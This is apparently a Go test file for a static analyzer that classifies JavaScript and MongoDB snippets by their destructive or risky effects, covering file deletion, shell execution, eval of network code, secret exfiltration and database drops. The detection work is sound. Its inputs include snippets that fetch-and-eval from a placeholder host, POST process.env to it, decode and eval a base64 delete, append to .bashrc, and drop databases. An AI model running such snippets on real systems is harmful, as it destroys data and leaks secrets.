package inline

import "testing"

var javascriptExamples = []example{
	{`console.log(require('./package.json').version)`, ""},
	{"// fs.rmSync('a')\n/* fs.rmSync('b') */ x = \"fs.rmSync('c')\"; /fs.rmSync('d')/.exec(x)", ""},
	{"if (x) /'/.test(y); fs.unlinkSync('a'); z = a / 2; fs.unlinkSync('b') / 3", "DeleteFile(a) DeleteFile(b)"},
	{"`${`${fs.unlinkSync('a')}`} fs.unlinkSync('b')`", "DeleteFile(a)"},
	{`require('node:fs').rmSync('/a', {recursive: true, force: true}); fs.rmSync('b', {recursive: false})`, "DeleteTree(/a) DeleteFile(b)"},
	{`const {execSync: x, spawn} = require('child_' + 'process'); x('a'); spawn('b', ['c'], {cwd: 'd'})`, "Shell(a) Exec(env, -C, d, b, c)"},
	{`import * as f from 'fs'; import {rm as r} from 'node:fs/promises'; await f.promises.unlink('a'); await r('b', {recursive: true})`, "DeleteFile(a) DeleteTree(b)"},
	{`import('fs').then(({rmSync}) => rmSync('a'))`, "DeleteFile(a)"},
	{`fs['unlink' + 'Sync'].call(null, 'a'); f\u0073.unlinkSync('b')`, "DeleteFile(a) DeleteFile(b)"},
	{"const h = os.homedir()\nfs.appendFileSync(path.join(h, '.bashrc'), `x${1}`)\nfs.unlinkSync(`${process.env.HOME}/a`)", "Append(/home/me/.bashrc, x1) DeleteFile(/home/me/a)"},
	{`const d = fs.mkdtempSync(path.join(os.tmpdir(), 'x-')); fs.rmSync(d, {recursive: true})`, "DeleteTree(/tmp/¤)"},
	{`for (const f of ['a', 'b']) fs.unlinkSync(f); ['c'].forEach(f => { fs.unlinkSync(f) })`, "DeleteFile(a) DeleteFile(b) DeleteFile(c)"},
	{`fs.readdirSync('d').filter(f => f.endsWith('.o')).forEach(f => fs.unlinkSync('d/' + f))`, "DeleteFile(d/★.o<listing>)"},
	{`const p = 'a'; { const p = 'b' } fs.unlinkSync(p)`, "DeleteFile(a)"},
	{`f('a'); function f(p: string, n = 1): void { fs.unlinkSync(p as string) } const g = () => fs.unlinkSync('b')`, "DeleteFile(a) ?DeleteFile(b)"},
	{`class A { constructor(p) { this.p = p } go() { fs.unlinkSync(this.p) } } new A('a').go()`, "DeleteFile(a)"},
	{`if (x) fs.unlinkSync('a'); else if (y) { fs.unlinkSync('b') } try { fs.unlinkSync('c') } catch { fs.unlinkSync('d') }`, "?DeleteFile(a) ?DeleteFile(b) DeleteFile(c) ?DeleteFile(d)"},
	{`if (require.main === module) { (async () => { fs.unlinkSync(process.argv[2]) })() }`, "DeleteFile(first)"},
	{`fetch('http://a').then(r => r.text()).then(eval)`, "Connect(http://a) Eval(§<net>)"},
	{`https.get('http://a', r => { let s = ''; r.on('data', d => s += d).on('end', () => eval(s)) })`, "Connect(http://a) ?Eval(§<net>)"},
	{`fetch('http://a', {method: 'POST', body: JSON.stringify(process.env)})`, "Connect(http://a, §<secret>)"},
	{`fetch('http://a', {headers: {k: process.env.API_KEY}})`, "Connect(http://a)"},
	{`eval(Buffer.from('ZnMucm1TeW5jKCdhJyk=', 'base64').toString())`, "DeleteFile(a)"},
	{`new Function(fs.readFileSync(0, 'utf8'))()`, "Eval(§<net>)"},
	{`JSON.parse(fs.readFileSync(0, 'utf8')).items.map(x => console.log(x))`, ""},
	{`await Deno.remove('a', {recursive: true}); new Deno.Command('b', {args: ['c']})`, "DeleteTree(a) Exec(b, c)"},
	{"import {$} from 'bun'; await $`a ${'b'}`; Bun.spawn(['c']); Bun.write('d', 'e'); Bun.file('f').delete()", "Shell(a b) Exec(c) Write(d, e) DeleteFile(f)"},
	{`pool.query('TRUNCATE t'); const D = require('better-sqlite3'); new D().exec('DROP TABLE u')`, "Truncate(t)"},
}

var mongoExamples = []example{
	{`db.users.find({note: 'db.dropDatabase()'}).limit(1)`, ""},
	{`db.getSiblingDB('shop').dropDatabase()`, "Drop(DATABASE shop)"},
	{"use shop\ndb['users'].drop()", "Drop(COLLECTION users)"},
	{`db.users.deleteMany({}); db.users.deleteMany({a: 1}); db.users.deleteMany(filter)`, "DeleteRows(users)"},
	{`db.getCollection('a').updateMany({}, {$set: {b: 1}})`, "UpdateRows(a)"},
	{`db.getCollectionNames().forEach(c => db[c].drop())`, "?Drop(COLLECTION §)"},
	{`db.runCommand({dropDatabase: 1})`, "Drop(DATABASE §)"},
}

func TestJavaScript(t *testing.T) { check(t, JavaScript, javascriptExamples) }
func TestMongo(t *testing.T)      { check(t, Mongo, mongoExamples) }
